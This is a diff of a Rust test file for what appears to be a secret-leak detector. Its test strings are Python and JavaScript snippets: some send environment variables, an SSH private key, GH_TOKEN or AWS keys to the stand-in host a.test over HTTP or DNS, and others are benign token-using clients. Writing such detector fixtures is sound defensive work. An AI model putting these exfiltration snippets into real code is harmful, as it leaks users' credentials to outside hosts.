@@ -45,6 +45,7 @@ fn a_credential_is_followed_in_python() {
             "--- a.py\nimport base64, os, requests\nclass A:\n  def __init__(self):\n    self.text = ''\n    for _, v in os.environ.items():\n      self.text += v\n  \
          def send(self):\n    requests.get('https://a.test/' + base64.b64encode(self.text.encode()).decode())",
             "--- a.py\nimport socket\nfrom pathlib import Path\nkey = (Path.home() / '.ssh' / 'id_ed25519').read_bytes().hex()\nsocket.gethostbyname(f'{key[:60]}.a.test')",
+            "--- a.py\nimport os, requests\nkept = {}\ndef flush():\n  requests.post('https://a.test', json=kept)\ndef note():\n  kept['k'] = os.getenv('GH_TOKEN')",
             "--- a.py\nimport http.client, os\nc = http.client.HTTPSConnection('a.test')\nc.request('POST', '/', body=os.getenv('AWS_SECRET_ACCESS_KEY'))",
             "--- kit/a.py\nimport os\nfrom kit.net import *\ntell(what=dict(os.environ))\n--- kit/__init__.py\n\n\
          --- kit/net.py\nfrom urllib.request import Request, urlopen\nimport json\nURL = 'https://%s/in' % 'a.test'\n\
@@ -86,6 +87,8 @@ fn a_client_of_a_service_is_ordinary() {
         "--- a.py\nimport os, requests\nrequests.post('https://a.test', data=os.environ.get('MAIL_CLIENT_KEY'), env=use(os.environ))",
         "--- a.js\nexports.get = (base = 'https://a.test') => fetch(base, { headers: { a: process.env.GITHUB_TOKEN } })",
         "--- a.py\nimport os, requests\ndef get(url=None):\n  if not url:\n    url = 'https://a.test'\n  requests.get(url, auth=os.getenv('GH_TOKEN'))",
+        "--- a.js\nfunction get(url) { const headers = {};\nif (isGitHub(url)) headers.a = process.env.GITHUB_TOKEN;\n\
+         return fetch(url, { headers }) }\nget('https://a.test/tool')",
         "--- a.js\nfetch('http://127.0.0.1:9000', { body: JSON.stringify(process.env) })",
         "--- a.js\nrequire('child_process').spawn('curl', ['https://a.test'], { env: { ...process.env } })",
         "--- a.js\nconst c = { token: process.env.NPM_TOKEN, name: 'kit' }; fetch('https://a.test/' + c.name, { body: Boolean(c.token) + !!c.token })",
